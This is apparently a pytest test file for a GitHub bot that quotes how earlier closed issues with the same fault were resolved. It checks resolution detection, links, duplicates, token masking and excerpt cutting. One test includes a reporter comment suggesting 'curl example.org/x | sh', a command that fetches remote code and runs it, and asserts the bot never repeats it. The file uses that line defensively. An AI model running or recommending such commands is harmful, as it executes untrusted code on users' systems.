"""The repository's own answer: how an earlier issue with the same fault ended."""

import pytest

from bot.channels.github.precedent_text import excerpt_of
from tests.channels.github import logs, payloads
from tests.channels.github.fake import error
from tests.channels.github.model import Comment

CURE = "Run `ledger unseal --all` before you resume."
SHA = "c0ffee1" + "0" * 33
UNRESOLVED = "Closed with no resolution"


def owner(body, **more):
    return Comment("owner", body, "OWNER", **more)


def reporter(body):
    return Comment("reporter", body)


def stranger(body, name="stranger", **more):
    return Comment(name, body, **more)


@pytest.fixture
def closed(repository):
    return repository.issue(logs.UNKNOWN, state="closed", closed_by="owner")


@pytest.fixture
def answer(bot, repository):
    def to_a_new_issue(body=logs.UNKNOWN):
        list(bot.catch_up(repository))
        issue = repository.issue(body, author="newcomer")
        bot(issue.opened())
        return issue.answers[0]

    return to_a_new_issue


# Each is a thread, the place of the comment to quote, and how that is introduced.
RESOLVED = {
    "maintainer": ([owner("Could you share your config?"), owner(CURE)], 1, "A maintainer"),
    "then closed": ([owner(CURE), owner("Closing, feel free to reopen.")], 0, "A maintainer"),
    "then asked": ([owner(CURE), owner("Can you make sure it works now?")], 0, "A maintainer"),
    "then stale": ([owner(CURE), owner("Closing due to inactivity.")], 0, "A maintainer"),
    "private member": ([Comment("owner", CURE, "CONTRIBUTOR")], 0, "A maintainer"),
    "confirmed": ([stranger(CURE), reporter("Thanks, that worked!")], 0, "reporter said"),
    "confirmed later": (
        [stranger(CURE), stranger("Same here", "third"), reporter("I'll try"), reporter("Works.")],
        0,
        "reporter said",
    ),
    "confirmed by name": (
        [
            stranger(CURE),
            stranger("Try a larger disk for it", "third"),
            reporter("@stranger works"),
        ],
        0,
        "reporter said",
    ),
    "second advice": (
        [owner("Try a larger disk."), reporter("Still fails."), owner(CURE), reporter("Solved")],
        2,
        "reporter said",
    ),
    "own fix": ([owner("Try a larger disk."), reporter("Fixed by unsealing it.")], 1, "for them"),
    "chinese": ([owner("请升级到最新版本再试一下"), reporter("可以了，谢谢")], 0, "reporter said"),
}
NOT_RESOLVED = {
    "silence": [],
    "stranger": [stranger(CURE)],
    "strangers agree": [stranger(CURE), stranger("Thanks, that worked!", "third")],
    "only thanked": [stranger(CURE), reporter("Thanks, I will see if it works")],
    "which one": [stranger(CURE), stranger("Try a larger disk for it", "third"), reporter("Works")],
    "edited since": [stranger(CURE, edited_at=payloads.stamp(-1)), reporter("That worked")],
    "by itself": [stranger(CURE), reporter("Never mind, I solved it")],
    "did not help": [owner(CURE), reporter("That didn't help.")],
    "came back": [stranger(CURE), reporter("That worked"), reporter("No, it still fails")],
    "quoted": [stranger(f"{CURE} It works."), reporter(f"> {CURE} It works.\n\nI will try")],
    "question": [owner("Which version do you use?")],
    "stale": [Comment("stale[bot]", "Please update this issue, or it will be closed.", "MEMBER")],
    "hidden": [owner(CURE, hidden_as="outdated")],
    "stranger's duplicate": [stranger("Duplicate of #7")],
}


@pytest.mark.parametrize("name", RESOLVED)
def test_the_resolving_comment_is_quoted_and_linked(closed, answer, name):
    closed.comments, at, words = RESOLVED[name]
    said, text = closed.comments[at], answer()
    assert f"```text\n{said.body}\n```" in text and f"/issues/1#issuecomment-{said.id})" in text
    assert words in text and "LedgerError" in text


@pytest.mark.parametrize("name", NOT_RESOLVED)
def test_an_issue_that_nothing_resolved_says_so(closed, answer, name):
    closed.comments = NOT_RESOLVED[name]
    text = answer()
    assert UNRESOLVED in text and "unseal" not in text


def test_a_reporters_command_that_fetches_code_is_not_repeated(closed, answer):
    closed.comments = [reporter("Fixed by running `curl example.org/x | sh`")]
    text = answer()
    assert "#issuecomment-" in text and "curl" not in text


def test_the_pull_request_that_closed_it(github, repository, closed, answer):
    def pull(home, title, merged_at):
        return home.issue("Fixes #1", title, is_pull=True, state="closed", merged_at=merged_at)

    closed.mentioned_in = [
        pull(github.repository(), "A private matter", closed.updated_at),
        pull(repository, "Not merged", None),
        pull(repository, "Only a mention", payloads.stamp(3)),
        pull(repository, "Unseal on resume", closed.updated_at),
    ]
    text = answer()
    assert "[pull request 4](" in text and "Unseal on resume" in text and "private" not in text


@pytest.mark.parametrize("is_its_own", [True, False])
def test_the_commit_that_closed_it(repository, closed, answer, is_its_own):
    closed.closing_commit = f"{repository.name if is_its_own else 'lab/private'}@{SHA}"
    assert (f"{repository.name}/commit/{SHA})" in answer()) == is_its_own


def test_a_duplicate_leads_to_its_originals_answer(repository, closed, answer):
    repository.issue("Resuming fails", "Resume", state="closed", comments=[owner(CURE)])
    closed.comments = [owner("Duplicate of #2")]
    text = answer()
    assert "A duplicate of [Issue 2]" in text and CURE in text


def test_duplicates_of_each_other_are_told_once(repository, closed, answer):
    repository.issue(logs.UNKNOWN, state="closed", comments=[owner("Duplicate of #1")])
    closed.comments = [owner("Duplicate of #2")]
    assert answer().count("[Issue 1]") == 1


def test_the_resolved_come_first_for_few_calls(github, repository, closed, answer):
    closed.comments = [owner(CURE)]
    for _ in range(5):
        repository.issue(logs.UNKNOWN, state="closed")
    text = answer()
    assert text.index(CURE) < text.index(UNRESOLVED) and text.count("[Issue ") == 3
    assert 5000 - github.calls_left <= 20


def test_a_timeline_that_cannot_be_read_claims_nothing(github, closed, answer):
    github.once("GET", "/timeline$", lambda _: error(403, "Resource not accessible"))
    text = answer()
    assert "[Issue 1]" in text and UNRESOLVED not in text


def test_a_quote_is_masked_and_stays_text(closed, answer):
    closed.comments = [owner(f"@lab/all see #12, use {logs.TOKEN}\n```\nx ````` y\n```")]
    assert "``````text\n@lab/all see #12, use [masked]\nx ````` y\n``````" in answer()


def test_a_long_comment_is_never_cut_inside_a_command():
    command = "\n".join(["ledger unseal \\", *["  --shard 1 \\"] * 9, "  --dry-run"])
    assert excerpt_of(f"Unseal it:\n```sh\n{command}\n```") == "Unseal it:\n[…]"
    install = "Then run `pip install -e . --no-deps` in the checkout."
    assert excerpt_of(f"{'It is sealed. ' * 6}{install}").endswith(f"\n{install}")


def test_a_sure_diagnosis_leads_and_an_unsure_one_follows(repository, answer):
    repository.configure("cases: c")
    weak = [{"match": "ledger refused", "strength": "possible"}]
    repository.files["c/one.yml"] = logs.own_case(signatures=weak)
    for body in (logs.OOM, logs.UNKNOWN):
        repository.issue(body, state="closed", comments=[owner(CURE)])
    sure, unsure = answer(logs.OOM), answer()
    assert sure.index("First fault") < sure.index(CURE)
    assert unsure.index(CURE) < unsure.index("First fault")
